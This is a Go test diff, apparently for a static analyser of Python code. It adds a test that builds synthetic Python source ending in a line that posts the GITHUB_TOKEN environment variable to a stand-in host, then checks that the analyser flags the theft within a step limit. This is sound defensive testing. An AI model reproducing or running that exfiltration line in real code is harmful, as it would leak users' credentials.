@@ -252,3 +252,16 @@ func TestLongAlternativesAreBoundedTogether(t *testing.T) {
 		t.Errorf("got %q", got)
 	}
 }
+
+func TestAlternativesThatTellTheSameDoNotMultiply(t *testing.T) {
+	for _, start := range []string{"os.path.expanduser('~/')", "'https://y.test/'"} {
+		code := imported + "s = " + start + "\n" + pad("«if os.path.exists('#'): s += ['a#', 'b#', 'c#'][int(sys.argv[1])]\n»", 400) +
+			"if os.path.exists('z'): s = 'https://x.test/'\nrequests.post(s, data=os.environ['GITHUB_TOKEN'])\n"
+		if _, work := follow("a.py", code); work > runAllowance {
+			t.Errorf("%s: %d steps", start, work)
+		}
+		if got := observe(map[string]string{"a.py": code}, "a.py"); !slices.ContainsFunc(got, func(line string) bool { return strings.HasPrefix(line, steals) }) {
+			t.Errorf("%s: got %q", start, got)
+		}
+	}
+}
